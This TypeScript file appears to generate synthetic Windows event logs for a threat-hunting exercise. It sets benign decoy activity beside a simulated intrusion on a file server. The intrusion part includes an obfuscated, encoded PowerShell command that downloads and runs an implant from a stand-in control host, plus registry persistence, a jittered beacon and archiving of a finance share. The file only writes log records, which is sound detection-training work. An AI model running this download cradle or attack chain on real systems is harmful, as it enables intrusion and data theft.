import { ADDRESSES, at, DAY_END, DAY_START, Dice, every, MINUTE, SECOND, STEPS } from './scene.ts';
import { WindowsHost } from './windows-host.ts';

const SYSTEM = 'NT AUTHORITY\\SYSTEM';
const SYSTEM32 = 'C:\\Windows\\System32';
const POWERSHELL = `${SYSTEM32}\\WindowsPowerShell\\v1.0\\powershell.exe`;
const OFFICE = 'C:\\Program Files\\Microsoft Office\\root\\Office16';
const WORKSTATIONS = [
  { name: 'ws-01', address: '192.0.2.101', user: 'accounts' },
  { name: 'ws-02', address: '192.0.2.102', user: 'helpdesk' },
] as const;

const encoded = (script: string): string => btoa([...script].map((character) => `${character}\0`).join(''));

/** It includes two innocent look-alikes: an agent that calls in on a timer, and an encoded command. */
function ordinaryDay(host: WindowsHost, dice: Dice): void {
  const services = host.running(`${SYSTEM32}\\services.exe`, SYSTEM);
  const scheduler = host.start(
    DAY_START + 2 * SECOND,
    services,
    `${SYSTEM32}\\svchost.exe`,
    '-k netsvcs -s Schedule',
  );
  for (const time of dice.times(30)) host.start(time, services, `${SYSTEM32}\\svchost.exe`, '-k netsvcs -p');
  for (const time of dice.times(25)) host.start(time, scheduler, `${SYSTEM32}\\taskhostw.exe`);
  const agent = host.start(DAY_START + 5 * SECOND, services, 'C:\\Program Files\\Monitor\\monitor-agent.exe');
  for (const time of every(10 * MINUTE, DAY_START + dice.between(10, 500) * SECOND))
    host.connect(time, agent, ADDRESSES.monitor, 8443);
  for (const time of every(240 * MINUTE, at('07:00:02'))) {
    host.start(
      time,
      agent,
      POWERSHELL,
      `-NoProfile -EncodedCommand ${encoded('Get-HotFix | ConvertTo-Json')}`,
    );
  }
}

function workstation({ name, address, user }: (typeof WORKSTATIONS)[number], dice: Dice): WindowsHost {
  const host = new WindowsHost(name, address, dice);
  ordinaryDay(host, dice);
  host.logon(DAY_START, DAY_END - DAY_START - SECOND, user);
  const explorer = host.running('C:\\Windows\\explorer.exe', `CORP\\${user}`);
  const browser = host.start(
    DAY_START + 20 * SECOND,
    explorer,
    'C:\\Program Files\\Mozilla Firefox\\firefox.exe',
  );
  for (const time of dice.times(260))
    host.connect(time + MINUTE, browser, `198.51.100.${dice.between(1, 12) * 20}`, 443);
  for (const time of dice.times(24)) {
    host.start(
      time,
      explorer,
      dice.pick([`${OFFICE}\\EXCEL.EXE`, `${OFFICE}\\WINWORD.EXE`, `${SYSTEM32}\\notepad.exe`]),
    );
  }
  return host;
}

function intrusion(host: WindowsHost, dice: Dice): void {
  const { fileServerLogin: login } = STEPS;
  const implantPath = 'C:\\Users\\Public\\svchost.exe';
  const script = `$c = &('New-'+'Object') ('{1}{0}' -f 'Client','Net.Web'); $c.('Down'+'loadFile').Invoke('http://${ADDRESSES.control}/update', '${implantPath}'); Start-Process '${implantPath}'`;
  host.logon(login, 3 * MINUTE, 'svc-backup', ADDRESSES.database);
  const wmi = host.running(`${SYSTEM32}\\wbem\\WmiPrvSE.exe`, 'NT AUTHORITY\\NETWORK SERVICE');
  const shell = host.start(
    login + 1400,
    wmi,
    POWERSHELL,
    `-nop -w hidden -enc ${encoded(script)}`,
    'CORP\\svc-backup',
  );
  host.connect(login + 2600, shell, ADDRESSES.control, 80);
  host.sysmon(login + 3300, 11, shell, { TargetFilename: implantPath });
  const implant = host.start(login + 3900, shell, implantPath);
  host.sysmon(login + 4500, 13, implant, {
    EventType: 'SetValue',
    TargetObject: 'HKLM\\SOFTWARE\\Microsoft\\Windows\\CurrentVersion\\Run\\HostService',
    Details: implantPath,
  });
  // Every 90 seconds, give or take 15%, and one call in twelve is missed.
  for (let time = login + 9 * SECOND; time < DAY_END; time += dice.between(76_500, 103_500)) {
    if (dice.between(1, 12) > 1) host.connect(time, implant, ADDRESSES.control, 443);
  }
  host.start(at('11:02:31'), implant, `${SYSTEM32}\\whoami.exe`, '/groups');
  host.start(
    at('11:47:09'),
    implant,
    `${SYSTEM32}\\tar.exe`,
    '-czf C:\\Users\\Public\\f.tgz D:\\Shares\\Finance',
  );
}

function fileServer(dice: Dice): WindowsHost {
  const host = new WindowsHost('fs-01', ADDRESSES.files, dice);
  ordinaryDay(host, dice);
  for (const time of dice.times(70)) {
    const { user, address } = dice.pick(WORKSTATIONS);
    host.logon(time, dice.between(10, 240) * SECOND, user, address);
  }
  for (const time of every(30 * MINUTE, at('06:17:00')))
    host.logon(time, 50 * SECOND, 'svc-backup', ADDRESSES.backup);
  intrusion(host, dice);
  return host;
}

export function windowsLogs(): [name: string, text: string][] {
  const dice = new Dice(3);
  return [fileServer(dice), ...WORKSTATIONS.map((each) => workstation(each, dice))].map((host) => host.log());
}
